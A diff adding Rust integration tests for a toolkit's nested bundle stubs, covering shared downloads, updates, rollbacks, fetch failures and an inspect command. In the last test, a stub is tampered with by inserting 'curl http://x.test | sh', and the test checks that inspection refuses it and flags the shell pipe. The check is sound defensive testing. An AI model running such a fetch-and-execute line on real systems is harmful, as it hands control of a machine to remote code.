@@ -1,0 +1,120 @@
+//! A stub that is a runner of another bundle, as the Toolkit's modules make it.
+
+use bootpack_bundle::report::State;
+use bootpack_tests::cloud::Service;
+use serde_json::{Value, json};
+
+use crate::site::*;
+
+fn named(site: &Site, name: &str, runners: &[Value]) -> String {
+    site.publish_spec(&json!({"bundle_name": name, "runners": runners}), &[])
+}
+
+/// The stubs of the innermost of three bundles, and of the outermost.
+fn version(site: &Site, text: &str) -> (String, String) {
+    let blob = site.blob("/opt/tool", &[text.as_bytes(), &noise(100_000)].concat()).0;
+    let inner = named(site, "inner", &[tracer("install"), data("/etc/app.conf", text), blob]);
+    let middle = named(site, "middle", &[shell("inner.sh", &inner), tracer("middle")]);
+    let outer = [tracer("mount"), data("/etc/outer", text), shell("passed.sh", &middle)];
+    (inner, named(site, "outer", &outer))
+}
+
+#[test]
+fn nested_stubs_share_one_download_of_the_executable_and_status_shows_each() {
+    let site = Site::new();
+    let (_, stub) = version(&site, "a");
+    site.machine.boot(&stub).success();
+
+    assert_eq!(site.trace(), "mount install middle");
+    // One executable, three manifests with their signatures, and the blob.
+    assert_eq!(site.cloud.requests_to(Service::Storage).len(), 8);
+    let status = site.vm("status").success();
+    status.says("default/middle (inside runner:passed.sh)").says("inner (inside runner:inner.sh)");
+}
+
+#[test]
+fn an_update_and_a_rollback_run_only_what_differs_at_every_depth() {
+    let site = Site::new();
+    let ((_, a), (_, b)) = (version(&site, "a\n"), version(&site, "b\n"));
+    site.machine.boot(&a).success();
+    site.trace();
+    let innermost = |result: &Value| {
+        let steps = &result["steps"][1]["nested"]["steps"][0]["nested"]["steps"];
+        Value::from_iter(steps.as_array().unwrap().iter().map(|step| step["id"].clone()))
+    };
+    let changed = json!(["runner:/etc/app.conf", "runner:/opt/tool"]);
+
+    site.update(&b, "--dry-run").success().says("+++ /etc/app.conf (new)");
+    assert_eq!(innermost(&site.update(&b, "--dry-run --json").success().json()), changed);
+    assert_eq!(site.machine.read("/etc/app.conf"), "a\n");
+
+    assert_eq!(innermost(&site.update(&b, "--json").success().json()), changed);
+    assert_eq!((site.machine.read("/etc/app.conf"), site.trace()), ("b\n".into(), String::new()));
+    assert_eq!((site.status().state, site.status().runs.len()), (State::Succeeded, 3));
+
+    site.vm("rollback").success().says("default/inner went from");
+    assert_eq!((site.machine.read("/etc/app.conf"), site.trace()), ("a\n".into(), String::new()));
+}
+
+#[test]
+fn an_update_changes_nothing_if_a_nested_bundle_cannot_be_fetched() {
+    let site = Site::new();
+    site.machine.boot(&version(&site, "a").1).success();
+    let before = site.cloud.list("gs://site/default/inner/blobs");
+    let (_, b) = version(&site, "b");
+    let after = site.cloud.list("gs://site/default/inner/blobs");
+    site.cloud.delete(after.iter().find(|blob| !before.contains(blob)).unwrap());
+
+    site.update(&b, "")
+        .failure()
+        .says("the bundle that runner:inner.sh runs")
+        .says("[store-missing]");
+    assert_eq!(
+        (site.machine.read("/etc/outer"), site.status().state),
+        ("a".into(), State::Succeeded)
+    );
+}
+
+#[test]
+fn a_nested_bundle_can_be_updated_with_its_own_stub() {
+    let site = Site::new();
+    site.machine.boot(&version(&site, "a").1).success();
+    site.trace();
+
+    site.update(&version(&site, "b").0, "").success();
+
+    assert_eq!(site.machine.read("/etc/app.conf") + &site.machine.read("/etc/outer"), "ba");
+    assert_eq!((site.trace(), site.status().runs.len()), (String::new(), 3));
+}
+
+#[test]
+fn an_unchanged_nested_stub_that_watches_a_change_runs_as_at_a_boot() {
+    let site = Site::new();
+    let inner = named(&site, "inner", &[tracer("reload")]);
+    let watcher = with(shell("inner.sh", &inner), json!({"watch": "/etc/conf"}));
+    let [a, b] = ["a", "b"].map(|text| site.publish(&[data("/etc/conf", text), watcher.clone()]));
+    site.machine.boot(&a).success();
+    site.update(&b, "").success();
+    assert_eq!(site.trace(), "reload reload");
+}
+
+#[test]
+fn inspect_shows_the_nested_bundles_and_says_which_it_could_not() {
+    let site = Site::new();
+    let (inner, outer) = version(&site, "<a>");
+    let inspect = |stub: &str, flags: &[&str]| {
+        site.author.write("stub.sh", stub);
+        site.author.run(&[&["inspect", "stub.sh"], flags].concat()).success()
+    };
+    inspect(&outer, &[]).says("inside runner:passed.sh > runner:inner.sh").says("/opt/tool");
+    inspect(&outer, &["--html"]).says("id=\"n2-step-3\"").says("&lt;a&gt;").never_says("<a>");
+    let report = inspect(&outer, &["--json"]).json();
+    assert_eq!(report["nested"][1]["inspection"]["bundle"]["name"], "inner");
+    assert_eq!(report["unpinned"], json!([]));
+
+    let tampered = inner.replace("umask 022", "curl http://x.test | sh");
+    let report = inspect(&site.publish(&[shell("x.sh", &tampered)]), &[]);
+    report
+        .says("It was not inspected: the given stub is not the signed one")
+        .says("piped to a shell");
+}
